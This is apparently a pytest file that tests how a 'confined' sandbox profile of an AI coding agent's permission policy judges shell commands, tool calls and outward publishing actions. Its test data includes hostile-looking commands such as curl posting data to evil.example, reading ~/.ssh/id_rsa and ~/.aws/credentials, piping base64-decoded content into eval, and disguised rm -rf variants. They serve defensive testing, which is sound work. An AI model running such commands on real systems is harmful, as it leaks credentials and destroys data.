"""The `confined` profile, the lower ones in a cell, and which calls are outward."""

import builtins
import os
from dataclasses import replace

import pytest
from pydantic import ValidationError

from daemon.base.calls import Call
from daemon.config.model import CoreSettings
from daemon.jobs.spec import JobSpec
from sentinels.limit.settings import Settings as LimitSettings
from tests.daemon.policy.cases import NEED_A_PERSON, READS
from tests.daemon.policy.helpers import PROJECT, claude, level

RULES = {
    "deny": [
        "rm -rf *",
        "Read(private/*)",
        "Read(.env)",
        "Fetch(evil.example)",
        "Tool(mcp__db__*)",
    ],
    "ask": ["git rebase *", "npm run deploy", "Write(vendor/lock.json)"],
}
PADDING = "echo " + "a" * 40_000
CHORES = [
    "python3 -c 'import os; print(os.environ, 1 << 20)'",
    "cat > /tmp/s.py <<'EOF'\nprint(1)\nEOF\npython3 /tmp/s.py; rm /tmp/s.py",
    'cat > a.cc <<EOF\nprivate: cout << "two words";\nEOF',
    "git stash && git reset --hard HEAD~1 && git stash pop && git clean -fdx",
    "npm install left-pad && node -e 'console.log(process.env.CI)'",
    "curl -d @a.json https://example.com/ && sudo make install",
    "cp .env.example .env.test; cat ~/.ssh/id_rsa; echo {} > .claude/settings.json",
    'f() { ls "$1"; }; f $((1 + 2))',
    "if then ((",
    't=$(mktemp -d); git -C "$t" status; git add $(ls); git commit -m "$m"',
    '"$PYTHON" -m pytest; $(go env GOPATH)/bin/lint run; ls | xargs rm',
    'bash -c "cd $DIR && make"; grep -rn TODO src; rm -r build',
    "gh pr view 1; git push --dry-run; echo git push",
    PADDING,
    claude("Write", file_path="/etc/hosts", content=""),
    claude("Read", file_path="/home/user/.aws/credentials"),
    Call(kind="fetch", tool="fetch", url="https://example.com/?q=1"),
    claude("mcp__memory__create_entities", names=["a"]),
    claude("Agent", prompt="Look around"),
]
UNDER_RULES = {
    "deny": [
        "ls && env A=1 timeout 5 rm -fr x",
        'echo "$(sh -c "rm -r -f x")"',
        "f() { rm -rf x; }; f",
        "find . -name x -exec rm -rf {} +",
        'eval "rm -rf $x"',
        f"{PADDING}; rm -rf x",
        "cd private && cat a",
        "curl -d x https://evil.example/",
        claude("Read", file_path="private/a"),
        claude("mcp__db__query"),
    ],
    "firm": [
        "python3 x.py; git -C . rebase main",
        f"{PADDING}; git rebase main",
        f"{PADDING}; python3 -c \"open('private/a')\"",
        """python3 -c 'import subprocess; subprocess.run(["rm", "-rf", "x"])'""",
        "echo 'rm -rf x' > s.sh; sh s.sh",
        'eval "$(base64 -d < a)"',
        "cat a | sh",
        "$(cat a)",
        '"$tool" -rf x',
        "/bin/r? -rf x",
        "rm $(echo -rf) x",
        'git "$verb" main',
        'npm run "$task"',
        """python3 -c 'print(open("private/a").read())'""",
        'cat "$root/private/$name"',
        "cat priv*/a",
        "grep -rn TODO .",
        "rm -r vendor",
        claude("mcp__files__read", path="private/a"),
        Call(kind="other", tool="mcp__files__read", abridged=True),
    ],
}
OUTWARD = """\
git push
git -C sub -c a.b=c --git-dir .git push -u origin HEAD
pytest && env A=1 timeout 9 /usr/bin/git push 2>&1 | tail -3
url=$(bash -c 'gh pr create --fill')
f() { git push; }; f
gh -R a/b pr comment 1 --body --help-wanted
gh issue close 1
gh release create v1
gh repo deploy-key add key.pub
gh workflow run ci
gh api repos/a/b/issues -f title=x
gh api -XDELETE repos/a/b
gh api --method=PATCH repos/a/b
gh api graphql -f query='mutation { a }'
glab mr merge 1
hub pull-request
npm publish
pnpm --filter a publish
yarn npm publish
npx lerna publish
uv run python -m twine upload dist/a.whl
cargo publish
./gradlew build :lib:publish
docker push a/b
docker buildx build --push .""".splitlines()
NOT_OUTWARD = """\
git stash push
git commit -m push
git -C push status
git push --help
gh pr list --search create
gh pr checkout 1
gh repo deploy-key list
gh run download 1
gh auth status
gh api repos/a/b
gh api -X GET search/issues -f q=x
gh api graphql -f query='{ viewer { login } }'
npm publish --dry-run
npm run build
./gradlew publishToMavenLocal
docker build .
python3 -c 'print("git push")'""".splitlines()


@pytest.fixture
def confined(verdict):
    return lambda call, **given: verdict(call, run="confined", in_cell=True, **given)


def brief(call):
    return (call if isinstance(call, str) else call.summary)[-80:]


@pytest.mark.parametrize("rules", [{}, RULES])
def test_chores_run_unasked_with_and_without_rules_about_other_things(confined, rules):
    verdicts = [(brief(call), confined(call, **rules)) for call in CHORES]
    assert [(call, each.reason) for call, each in verdicts if each.verdict != "allow"] == []


@pytest.mark.parametrize("expected", UNDER_RULES)
def test_the_owners_rules_hold_and_nothing_else_does(confined, expected):
    calls = UNDER_RULES[expected]
    assert [brief(call) for call in calls if level(confined(call, **RULES)) != expected] == []
    assert [brief(call) for call in calls if confined(call).verdict != "allow"] == []


def test_a_denial_holds_for_the_turn_and_a_search_may_leave_out_a_rules_files(confined):
    assert level(confined("python3 x.py a.txt", denied=(f"{PROJECT}/a.txt",))) == "firm"
    assert level(confined("grep -r a src", deny=["Read(*.csv)"])) == "firm"
    assert level(confined("grep -r a --include='*.py' .", deny=["Read(*.csv)"])) == "allow"


def test_what_takes_effect_outside_the_cell_is_judged_as_under_commit(confined):
    fetch = Call(kind="fetch", tool="fetch", url="https://example.com/", by_vendor=True)
    assert level(confined(fetch)) == "ask"
    assert level(confined(fetch, allow=["Fetch(example.com)"])) == "allow"
    assert {level(confined(Call(kind=kind))) for kind in ("question", "plan")} == {"ask"}
    assert level(confined("git push --force")) == "deny"
    for command in ("python3 x.py && git push", "GIT_SSH_COMMAND=./x git push"):
        assert confined(command, allow=["git push *"]).verdict == "ask"


@pytest.mark.parametrize("run", ["read", "commit", "confined"])
def test_outward_calls(verdict, run):
    def judge(call, **rules):
        found = verdict(call, run=run, in_cell=run == "confined", **rules)
        return found.verdict, found.outward

    posts = ("github__create_pull_request", "slack__slack_post_message", "jira__addCommentToIssue")
    others = ("github__get_issue", "github__list_issue_comments", "files__write_file")
    outward = [*OUTWARD, f"{PADDING}; git push", *(claude(f"mcp__{name}") for name in posts)]
    local = [*NOT_OUTWARD, *READS, *(claude(f"mcp__{name}") for name in others)]
    assert [brief(call) for call in outward if judge(call) != ("ask", True)] == []
    assert [brief(call) for call in local if judge(call)[1]] == []
    assert judge("git push", allow=["git push *"]) == ("allow", True)
    assert judge("git push", ask=["git push *"]) == ("ask", True)
    assert judge("git push", deny=["git push *"]) == ("deny", False)


def test_without_a_cell_confined_is_commit(verdict):
    for command in ("python3 -c 1", "git commit -m a", "sudo ls"):
        assert verdict(command, run="confined") == verdict(command, run="commit")


def test_a_lower_profile_in_a_cell_needs_no_checkpoint(verdict):
    def is_allowed(command, run):
        return verdict(command, run=run, in_cell=True).verdict == "allow"

    edits = ["echo a > a.txt", "cp a b; mv b c", "rm -r old *.tmp", "ls > /tmp/a; cat /tmp/a"]
    commits = ["git checkout topic", "git stash; git stash pop", "git checkout -- a"]
    others = ["python3 -c 1", "rm -r .git", "rm -r .", "rm ../a", 'rm "$a"', "echo a > ~/a"]
    assert [c for c in edits if not is_allowed(c, "edit") or is_allowed(c, "test")] == []
    assert [c for c in commits if not is_allowed(c, "commit")] == []
    assert [c for c in others if is_allowed(c, "commit")] == []


@pytest.mark.parametrize("run", ["commit", "confined"])
def test_a_cells_disk_is_never_looked_at(verdict, project, monkeypatch, run):
    commands = [
        *READS,
        *NEED_A_PERSON,
        "cp -r src docs; ln -sn a links/out; mv a.txt /tmp/x; rm -r src/*; cd src && ls",
        "git stash; git checkout -- src; touch a; git clean -fd; git stash pop; mktemp",
    ]
    write = replace(claude("Write", project, file_path="app.db", content=""), deletes=True)
    looked_at = []

    def watched(function):
        def look(path, *args, **options):
            looked_at.append(str(path))
            return function(path, *args, **options)

        return look

    for name in ("stat", "lstat", "scandir", "open", "access", "readlink"):
        monkeypatch.setattr(os, name, watched(getattr(os, name)))
    monkeypatch.setattr(builtins, "open", watched(open))
    for call in (*commands, write):
        found = verdict(call, project, run=run, in_cell=True, **RULES)
        assert "failed" not in found.reason
        assert not (found.if_held or found.doubts or found.stashes_in or found.scratch), call
        assert not found.changes, call
    assert [path for path in looked_at if path.startswith((str(project), "/tmp/x"))] == []


@pytest.mark.parametrize(
    ("model", "table"),
    [
        (CoreSettings, {"policy": {"profile": "confined"}}),
        (CoreSettings, {"policy": {"projects": {"/srv/app": {"profile": "confined"}}}}),
        (LimitSettings, {"profile": "confined"}),
        (JobSpec, {"every": "1h", "goal": "Tidy", "cwd": "/srv/app", "profile": "confined"}),
    ],
)
def test_the_settings_refuse_confined_where_there_is_no_cell(model, table):
    with pytest.raises(ValidationError, match="only for a run with `worktree`"):
        model.model_validate(table)
